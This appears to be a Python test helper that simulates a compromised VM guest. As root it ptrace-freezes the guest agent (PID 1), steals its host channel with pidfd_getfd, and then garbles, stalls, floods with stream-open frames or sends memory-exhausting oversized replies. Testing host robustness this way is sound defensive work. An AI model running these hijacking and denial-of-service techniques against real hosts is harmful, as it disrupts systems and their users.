"""Runs as root in a guest: freezes the agent, takes its end of the channel, and misuses that."""

import contextlib
import ctypes
import os
import struct
import sys
from pathlib import Path

PTRACE_SEIZE, PTRACE_INTERRUPT, PIDFD_GETFD, ANY_CHILD = 0x4206, 0x4207, 438, 0x40000000
FRAME = struct.Struct("<QQQII")
OPEN, WINDOW = 1, 256 << 10
REPLY_ENTRY, FIELD_PATH, FORM_TEXT = 134, 6, 2


def take_channel():
    libc = ctypes.CDLL(None)
    assert libc.ptrace(PTRACE_SEIZE, 1, 0, 0) == libc.ptrace(PTRACE_INTERRUPT, 1, 0, 0) == 0
    os.waitpid(1, ANY_CHILD)
    links = {int(fd.name): os.readlink(fd) for fd in Path("/proc/1/fd").iterdir()}
    number = max(fd for fd, link in links.items() if link.startswith(("/dev/vport", "socket:")))
    channel = libc.syscall(PIDFD_GETFD, os.pidfd_open(1), number, 0)
    os.set_blocking(channel, True)
    Path("/dev/console").write_text("usurped\n")
    return channel


def frame(stream, offset=0, payload=b"", flags=0):
    return FRAME.pack(stream, offset, 0, len(payload), flags) + payload + b"\0"


def send(channel, data):
    while data:
        data = data[os.write(channel, data) :]


def garble(channel):
    send(channel, b"\xff" * 100)


def stall(channel):
    pass


def flood(channel):
    """Opens streams without end, and never reads the refusals."""
    frames = memoryview(b"".join(frame(2 * n, flags=OPEN) for n in range(1, 10_000)))
    while True:
        send(channel, frames)


def lie(channel):
    """Answers every request with an endless list of the names that JSON makes longest."""
    path = b"/" + b"\1" * 60_000 + b"\0"
    field = struct.pack("<BBI", FIELD_PATH, FORM_TEXT, len(path)) + path
    entry = struct.pack("<IH", 6 + len(field), REPLY_ENTRY) + field
    sent = {}
    with open(channel, "rb") as host:
        while True:
            stream, _, acked, length, _ = FRAME.unpack(host.read(FRAME.size))
            host.read(length + 1)
            while (offset := sent.get(stream, 0)) + len(entry) <= acked + WINDOW:
                send(channel, frame(stream, offset, entry))
                sent[stream] = offset + len(entry)


with contextlib.suppress(OSError):
    globals()[sys.argv[1]](take_channel())
os.read(os.pipe()[0], 1)
